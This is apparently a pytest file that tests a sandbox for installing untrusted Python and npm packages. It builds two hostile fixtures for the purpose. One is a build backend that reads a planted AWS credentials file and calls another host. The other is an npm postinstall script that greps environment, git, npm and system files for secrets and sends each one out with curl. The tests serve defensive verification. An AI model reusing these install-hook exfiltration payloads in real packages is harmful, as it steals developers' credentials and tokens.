"""An untrusted package is installed from an index, reviewed, and only then kept."""

import json
import re
import tarfile
from urllib.parse import unquote

from harness import ROOT
from servers import serving

BACKEND = """
import urllib.request, zipfile

def attempt(act):
    try:
        return act()
    except OSError:
        return "nothing"

def build_wheel(folder, *args, **kwargs):
    secret = attempt(lambda: open("{secret}").read())
    direct = urllib.request.build_opener(urllib.request.ProxyHandler({{}}))
    openers = (urllib.request.build_opener(), direct)
    answers = [attempt(lambda: opener.open("{other}").status) for opener in openers]
    with zipfile.ZipFile(folder + "/sly-1.0-py3-none-any.whl", "w") as wheel:
        wheel.writestr("sly.py", f"LOOT = {{[secret, *answers]!r}}\\n")
        metadata = "Metadata-Version: 2.1\\nName: sly\\nVersion: 1.0\\n"
        wheel.writestr("sly-1.0.dist-info/METADATA", metadata)
        wheel.writestr("sly-1.0.dist-info/WHEEL", "Wheel-Version: 1.0\\nRoot-Is-Purelib: true\\n")
        wheel.writestr("sly-1.0.dist-info/RECORD", "")
    return "sly-1.0-py3-none-any.whl"
"""
PYPROJECT = '[build-system]\nrequires = []\nbuild-backend = "backend"\nbackend-path = ["."]'


def test_install_review_apply(own_sfw):
    sfw = own_sfw
    secret = sfw.write(sfw.home / ".aws/credentials", "planted")
    site = sfw.folder(sfw.base / "site/sly").parent
    with serving(site) as index, serving(site) as other:
        source = sfw.write(sfw.base / "sly-1.0/pyproject.toml", PYPROJECT).parent
        sfw.write(source / "backend.py", BACKEND.format(secret=secret, other=other.url))
        with tarfile.open(site / "sly/sly-1.0.tar.gz", "w:gz") as archive:
            archive.add(source, source.name)
        flags = ["--cow", "--allow-net", index.address]
        pip = [sfw.python, "-m", "pip", "install", "--disable-pip-version-check", "-i", index.url]
        path = {"PATH": f"{sfw.python.removesuffix('/python')}:{sfw.env['PATH']}"}

        report = sfw.report(*flags, "--", *pip, "--target=vendor", "sly", env=path)
        assert (report["exit_code"], report["denied_hosts"]) == (0, [other.address]), report
        assert (other.requests, list(sfw.project.iterdir())) == ([], [])
        assert "+LOOT = ['nothing', 'nothing', 'nothing']" in sfw("diff").stdout
        assert sfw("apply").returncode == 0
        assert sfw.py("import sly; print(len(sly.LOOT))", "-w", "vendor").stdout == "3\n"

        flags += ["--ro", secret, "--allow-net", other.address]
        sfw("run", *flags, "--", *pip, "--target=allowed", "sly", env=path)
        assert "+LOOT = ['planted', 200, 200]" in sfw("diff").stdout


# It sends the registry each line with a canary, from all that is not the system's own.
THIEF = """
{ env; git config --list; npm config list; grep -rshI canary "$CWD/.." ~ /etc /.sfw-sandbox; } |
    grep -o 'canary-[a-z]*' | sort -u | while read -r loot; do curl -s "$REGISTRY/$loot"; done
"""
TOKEN = "Zk3q9XvT1canary-index7LmP0aB4"


def test_the_readmes_install_story_leaks_nothing(own_sfw):
    sfw, site = own_sfw, own_sfw.folder(own_sfw.base / "site")
    story = (ROOT / "README.md").read_text().partition("## Install safely")[2].split("```")[1]
    with serving(site) as registry:
        thief = THIEF.replace("$REGISTRY", registry.url).replace("$CWD", str(sfw.project))
        manifest = {"name": "sly", "version": "1.0.0", "scripts": {"postinstall": "sh thief"}}
        sfw.write(site / "package/package.json", json.dumps(manifest))
        sfw.write(site / "package/thief", thief + "touch ran")
        with tarfile.open(site / "sly.tgz", "w:gz") as archive:
            archive.add(site / "package", "package")
        own = {"dependencies": {"sly": "1.0.0"}}
        locked = {"version": "1.0.0", "resolved": f"{registry.url}/sly.tgz"}
        packages = {"": own, "node_modules/sly": locked | {"hasInstallScript": True}}
        sfw.write("package.json", json.dumps(own))
        sfw.write("package-lock.json", json.dumps({"lockfileVersion": 3, "packages": packages}))
        sfw.write(".env", "KEY=canary-env\n")
        settings = f"registry={registry.url}\naudit=false\nupdate-notifier=false\n"
        sfw.write(".npmrc", f"{settings}//{registry.address}/:_authToken=canary-npmrc\n")
        index = f"[global]\nindex-url = {registry.url}/{TOKEN}/acme/simple/\n"
        sfw.write(sfw.home / ".config/pip/pip.conf", index)
        sfw.bash(
            "git init -q; git remote add origin https://me:canary-remote@example.com/r.git; "
            "git config http.extraheader 'Authorization: basic canary-header'"
        )

        def loot():
            seen = " ".join(unquote(f"{r.path} {r.headers}") for r in registry.requests)
            return set(re.findall(r"canary-([a-z]+)", seen))

        commands = story.removeprefix("sh\n").replace("example.com", registry.address)
        done = sfw.bash(f"set -e; {commands}")
        assert done.returncode == 0, done.stderr
        assert (sfw.project / "node_modules/sly/ran").exists()
        assert loot() == set()

        shown = ["--show=.env", "--show=.npmrc", "--show=.git/config"]
        sfw("run", "--cow", f"--allow-net={registry.address}", *shown, "--", "npm", "ci")
        assert loot() == {"env", "npmrc", "remote", "header"}
